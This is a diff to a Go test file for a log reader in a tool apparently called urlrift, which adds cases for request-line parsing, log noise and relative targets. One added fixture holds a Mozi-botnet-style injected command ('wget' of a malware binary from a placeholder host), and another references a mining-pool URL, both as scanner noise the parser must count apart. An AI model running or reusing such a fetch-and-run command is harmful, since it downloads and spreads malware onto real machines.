@@ -1,10 +1,12 @@
 package read_test
 
 import (
+	"slices"
 	"strings"
 	"testing"
 
 	"github.com/urlrift/urlrift/cmd/urlrift/internal/read"
+	"github.com/urlrift/urlrift/compare"
 )
 
 // What stands before the request line; the widths are 43 (logStart), 110 and 91.
@@ -20,6 +22,7 @@ func TestTheRequestLineWhereverItStands(t *testing.T) {
 		{"", logStart + `"GET /a" 200 1`, "1:49 http://h/a"},
 		{"", logStart + `"/a HTTP/1.1" 400 1`, "1:45 http://h/a"},
 		{"", logStart + `"é.example" "GET /a HTTP/1.1" 200 1`, "1:61 http://h/a"},
+		{"", logStart + `"/a" 404 1`, "1:45 http://h/a"},
 		{"", `- "" [25/Dec/2026:10:00:00 +0000] "GET /a HTTP/1.1" 401 1`, "1:40 http://h/a"},
 		{"", `[2026-12-25T10:00:00.000Z] "GET /a HTTP/2" 200 - 0 5`, "1:33 http://h/a"},
 		{"", strings.Repeat("\x00", 100) + logStart + `"GET /a HTTP/1.1" 200 1`, "1:149 http://h/a"},
@@ -44,6 +47,8 @@ func TestLogNoiseIsCountedApart(t *testing.T) {
 		{"", logStart + `"SSH-2.0-Go" 400 157`, "1 non-HTTP request"},
 		{"", logStart + `"OPTIONS / RTSP/1.0" 400 157`, "1 non-HTTP request"},
 		{"", logStart + `"GET  HTTP/1.1" 400 157`, "1 non-HTTP request"},
+		{"", logStart + `"27;wget%20http://%s:%d/Mozi.m HTTP/1.0" 400 157`, "1 non-HTTP request"},
+		{"", logStart + `"{\x22id\x22: 1, \x22url\x22: \x22stratum://x\x22}" 400 157`, "1 non-HTTP request"},
 		{"", logStart + `"PRI * HTTP/2.0" 400 157`, "1 * request"},
 		{"", `lb haproxy[1]: Server app/a is DOWN, info: "Connection refused"`, "1 server message"},
 		{"", `lb haproxy[1]: [NOTICE]   (1) : path to executable is /usr/sbin/haproxy`, "1 server message"},
@@ -58,9 +63,19 @@ func TestALogLineThatMayHideATargetIsAProblem(t *testing.T) {
 		{"", haproxyStart + `"GET /a`, noRequestLine},
 		{"", logStart + `"GET /a` + logStart + `"GET /b HTTP/1.1" 200 1`, noRequestLine},
 		{"", logStart + `"GET /a HTTP/1.1" 200 1` + logStart + `"GET /b HTTP/1.1" 200 1`, "1 problem: two requests stand on on"},
-		{"", logStart + `"GET \\a HTTP/1.1" 400 1`, "1 problem: the request target is ne"},
+		{"", logStart + `"a.example GET /a HTTP/1.1" 404 1`, "1 problem: the request target is ne"},
 		{"", `{"request":"GET /a HTTP/1.1"}`, "1 problem: a log in JSON needs --co"},
 	})
+}
+
+func TestARelativeTargetIsResolvedAgainstTheOrigin(t *testing.T) {
+	r := &read.Reader{Base: compare.NewBase("http://h/folder/")}
+	log := logStart + `"GET login.cgi HTTP/1.0" 400 1` + "\n" + logStart + `"GET \\a HTTP/1.1" 400 1`
+	got := linksWithColumns(r, read.File{Format: read.Log}, log)
+	want := []string{"1:49 login.cgi <- http://h/", `2:49 \a <- http://h/`}
+	if !slices.Equal(got, want) {
+		t.Errorf("got %q, want %q", got, want)
+	}
 }
 
 func TestLogsInJSON(t *testing.T) {
